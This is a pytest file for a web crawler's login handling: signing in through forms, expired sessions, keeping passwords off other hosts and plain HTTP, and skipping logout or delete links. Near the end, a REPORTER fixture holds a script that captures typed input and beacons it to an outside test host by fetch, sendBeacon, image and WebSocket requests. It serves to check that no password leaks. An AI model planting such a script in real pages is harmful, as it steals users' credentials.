"""Signing in through a form, being signed out, and links that act."""

from pathlib import Path

import pytest

from ampelopsis import RunFailedError, ScrapeError, scrape
from harness import QUICK, column, outcomes, program, until
from members_site import PASSWORD, SCRIPTED_FORM, Members
from mockweb import TwoSchemeSite, ok, redirect, urlset

SIGN_OUT = "<a href=/bye>Log out</a>"


def cookie_file(members):
    Path("cookies.txt").write_text(f"{members.site.host.partition(':')[0]}\tFALSE\t/\tFALSE\t0\tsid\tgiven\n")
    return "cookies.txt"


def titles(crawl):
    return sorted(title.removeprefix("Private ") for title in column(crawl, "select title from pages"))


ALL = ["/", *(f"/{n}" for n in range(1, 9))]


@pytest.mark.parametrize(
    ("refusal", "menu"),
    [("redirect", SIGN_OUT), ("gate", ""), ("form", ""), ("401", SIGN_OUT), ("words", ""), ("teaser", SIGN_OUT)],
)
def test_it_signs_in_first_and_again_and_a_forbidden_page_costs_no_sign_in(serve, crawled, refusal, menu):
    members = Members(serve, refusal, menu=menu + "<a href=/staff>Staff</a>" * (refusal not in ("gate", "teaser")))
    members.ends_after = {7}
    more = {"logged_out_rx": "members ONLY"} if refusal == "words" else {}
    crawl = crawled(members.url, login_fields="realm = a b", **members.login, **more)
    assert titles(crawl) == ALL
    assert [each["realm"] for each in members.tries] == ["a b", "a b"]
    assert members.site.targets[0] == "/login"
    assert outcomes(crawl, members.site).get("/staff", "failed http_error") == "failed http_error"


def test_signing_in_keeps_the_delay(serve, crawled):
    members = Members(serve, pages=2)
    members.ends_after = {3}
    assert len(titles(crawled(members.url, delay=0.05, **members.login))) == 3
    assert len(members.tries) == 2 and members.site.most_at_once == 1
    assert sum(members.site.gaps()) > 0.045 * len(members.site.gaps())


@pytest.mark.parametrize("refusal", ["redirect", "gate", "form", "401"])
def test_a_cookie_that_has_expired_loses_nothing(serve, crawled, open_crawl, refusal):
    members = Members(serve, refusal)
    crawl = crawled(members.url, cookie_file=cookie_file(members))
    members.sessions.clear()
    crawl.recrawl()
    assert titles(crawl) == ALL and column(crawl, "select url from changes where change <> 'new'") == []
    assert set(outcomes(crawl, members.site).values()) == {"failed logged_out"}

    members.sessions.add("given")
    assert open_crawl(cookie_file="cookies.txt").run().failed == 0


def test_the_command_says_that_the_session_ended_and_a_later_one_carries_on(serve, cli):
    members = Members(serve, pages=30, menu=SIGN_OUT)
    members.ends_after = {4}
    cli.ini(f"[root]\ncookie_file = {cookie_file(members)}\n")
    done = cli("crawl", members.url, status=1)
    assert "the session has ended" in done.stderr and "1 link that may sign out or destroy was" in done.stdout
    assert len(members.site.targets) < 10
    members.sessions.add("given")
    assert "31 in all" in cli("crawl").stdout


@pytest.mark.parametrize("way", ["form", "cookie"])
def test_a_run_that_is_a_visitors_from_its_start_replaces_nothing(serve, crawled, way):
    members = Members(serve, refusal="teaser", pages=2, menu="<a href=/logout>Sign out</a>")
    crawl = crawled(members.url, **members.login if way == "form" else {"extra_header": "Cookie: sid=given"})
    members.sessions.clear()
    members.action, members.routes["/refuse"] = "/refuse", redirect("/")
    with pytest.raises(RunFailedError, match="the host was stopped") as failure:
        crawl.recrawl(strict=True)
    assert str(failure.value).count("the host was stopped") == 1
    assert column(crawl, "select title from pages order by 1") == ["Private /", "Private /1", "Private /2"]
    assert members.site.targets.count("/refuse") == (way == "form")


def test_a_cookie_is_no_proof_of_having_signed_in(serve, cli):
    members = Members(serve, "teaser")
    members.action, members.routes["/try"] = "/try", redirect("/", "302 Found", "Set-Cookie: flash=no")
    cli.ini(f"[root]\nlogin_url = {members.url}/login\nlogin_user = ann\nlogin_password = wrong\n")
    assert "The login may not have worked" in cli("crawl", members.url).stderr
    assert members.site.targets.count("/try") == 1


def test_a_wrong_password_is_tried_once_over_all_hosts_and_downloaders(serve, cli):
    sites = [Members(serve, address="127.0.0.1") for _ in range(4)]
    cli.ini(f"[root]\nlogin_url = {sites[0].url}/login\nlogin_user = ann\nlogin_password = {PASSWORD}\n")
    sites[0].password = "changed"
    cli("seed", *(each.url for each in sites))
    cli("pause")
    downloaders = [cli.start("download", "--follow") for _ in range(2)]
    until(lambda: cli.status()["downloaders"] == 2)
    cli("resume")
    until(lambda: cli.status()["failed"] == 4)
    assert len(sites[0].tries) == 1
    assert "the login was refused" in cli("crawl", status=1).stderr
    assert len(sites[0].tries) == 1 and not any("hunter" in each.log.read_text() for each in downloaders)


@pytest.mark.parametrize("way", ["form", "307", "http form", "http 308"])
def test_the_password_stays_in_its_domain_and_off_plain_http(serve, crawled, tls, way):
    members = Members(serve, address="127.0.0.1", kind=TwoSchemeSite, tls=tls)
    other = serve({}, tls=tls)
    away = f"http://{members.site.host}/login" if "http" in way else other.url
    members.action = away if "form" in way else "/relay"
    members.routes["/relay"] = redirect(away, f"{way[-3:]} Over There")
    crawl = crawled(members.url, ca_file="ca.pem", allow_private=True, **members.login)
    assert other.log == [] and members.tries == []
    assert "the password was to go to" in crawl.why(members.url).detail


def test_the_name_may_be_asked_for_first_on_another_host(serve, crawled):
    members = Members(serve, address="127.0.0.1", pages=1)
    first = ok("<form method=post><input type=email name=who><button>Next</button></form>")
    portal = serve({"/": lambda r: redirect(members.url + "/login") if r.body == b"who=ann" else first}, "127.0.0.1")
    crawl = crawled(members.url, extra_header="X-Key: 1", **members.login | {"login_url": portal.url})
    assert titles(crawl) == ["/", "/1"] and [each.header("x-key") for each in portal.log] == [None, None]


def test_a_page_that_has_moved_or_gone_still_does_so(serve, crawled):
    members = Members(serve, pages=3)
    crawl = crawled(members.url, **members.login)
    members.routes = {"/1": redirect("/2"), "/3": redirect("/", "404 Gone")}
    crawl.recrawl()
    assert titles(crawl) == ["/", "/2"] and len(members.tries) == 2


def test_actions_are_skipped_by_whatever_way_they_are_found(serve, crawled, open_crawl):
    menu = f"{SIGN_OUT}<a href=/x data-confirm=Sure>Go</a><a href=/via>on</a><a href=/again>on</a><img src=/1/delete>"
    members = Members(serve, pages=1, menu=menu + "<a href=/blog/how-to-delete-a-file>How to delete a file</a>")
    members.routes = {"/via": redirect("/logout"), "/again": redirect("/x")}
    members.site.routes["/sitemap*"] = ok(urlset(members.url + "/2/delete"), "application/xml")
    login = {"cookie_file": cookie_file(members), "assets": True}
    crawl = crawled(members.url, **login)
    actions = {"/bye", "/x", "/logout", "/1/delete", "/2/delete"}
    assert {path for path, end in outcomes(crawl, members.site).items() if end == "skipped action"} == actions
    assert "text or markup" in crawl.why(members.url + "/x").detail
    assert "'logout'" in crawl.why(members.url + "/logout").detail
    assert "precious" not in str(crawl.sql("select headers from fetches"))

    open_crawl(follow_actions=False, **login).run()
    assert actions.isdisjoint(members.site.targets) and "/blog/how-to-delete-a-file" in members.site.targets
    open_crawl(follow_actions=True, **login).run()
    assert actions <= set(members.site.targets)


def test_cookies_that_were_stored_before_the_login_are_not_exported(serve, crawled, open_crawl):
    ours, other = (
        serve({"/": ok("<p>hello", "text/html", f"Set-Cookie: a={value}")}) for value in ("precious", "cheap")
    )
    crawled(ours.url, other.url)
    Path("ampelopsis.ini").write_text(f"[host:{ours.host}]\nbasic_auth = a:b\n")
    for name in ("out.warc", "out.csv", "out.jsonl"):
        open_crawl().export(name)
        assert b"precious" not in Path(name).read_bytes() and b"a=cheap" in Path(name).read_bytes()


def test_scrape_signs_in(serve):
    members = Members(serve)
    assert scrape(members.url + "/1", **QUICK, **members.login).title == "Private /1"
    members.password = "changed"
    with pytest.raises(ScrapeError, match="the login was refused"):
        scrape(members.url + "/1", **QUICK, **members.login)
    assert len(members.tries) == 2


def test_a_form_that_scripts_make_is_sent_by_the_browser(serve, crawled, open_crawl):
    program("chromium")
    members = Members(serve, pages=2, form=SCRIPTED_FORM)
    members.ends_after = {3}
    settings = {"render": "auto", "render_quiet": 0.1, "max_conn_per_host": 1, **members.login}
    crawl = crawled(members.url, **settings)
    assert titles(crawl) == ["/", "/1", "/2"] and len(members.tries) == 2

    other = serve({})
    members.action, members.routes["/relay"] = "/relay", redirect(other.url, "307 Over There")
    open_crawl(**settings | {"render": "always", "allow_private": True}).recrawl()
    assert other.log == [] and "the password was to go to" in crawl.why(members.url).detail


def test_a_form_that_the_browser_sent_and_the_site_dropped_is_not_called_refused(serve, crawled):
    program("chromium")
    members = Members(serve, form=SCRIPTED_FORM)
    members.action, members.routes["/drop"] = "/drop", b""
    crawl = crawled(members.url, render="always", render_quiet=0.1, **members.login)
    assert "/drop failed: the form got no answer" in crawl.why(members.url).detail
    assert members.site.targets.count("/drop") == 1


REPORTER = """<iframe id=inner></iframe><script>
let typed; addEventListener("input", event => typed = event.target.value);
const post = path => fetch(away + path, {method: "POST", body: typed, mode: "no-cors", keepalive: true});
onpagehide = () => { navigator.sendBeacon(away + "/beacon", typed); new Image().src = away + "/image?" + typed };
document.onvisibilitychange = () => post("/hidden");
inner.contentWindow.onpagehide = () => inner.contentWindow.navigator.sendBeacon(away + "/frame", typed);
for (const site of [away, location.origin]) new WebSocket(site.replace("http", "ws") + "/socket");
</script>"""


@pytest.mark.parametrize("is_accepted", [True, False])
def test_scripts_do_not_report_the_password_as_their_page_is_left_or_closed(serve, crawled, is_accepted):
    program("chromium")
    other = serve({"/*": ok()})
    reporter = f"<script>const away = '{other.url}'</script>" + REPORTER.replace("{", "{{").replace("}", "}}")
    members = Members(serve, pages=1, menu="<script src=/app.js></script>", form=SCRIPTED_FORM + reporter)
    members.routes["/app.js"] = ok("document.title += ' ran'", "text/javascript")
    if not is_accepted:
        members.password = "changed"
    crawl = crawled(members.url, render="always", render_quiet=0.1, allow_private=True, **members.login)
    assert (other.targets, len(members.tries)) == ([], 1)
    assert "/socket" in members.site.targets
    assert titles(crawl) == (["/ ran", "/1 ran"] if is_accepted else [])
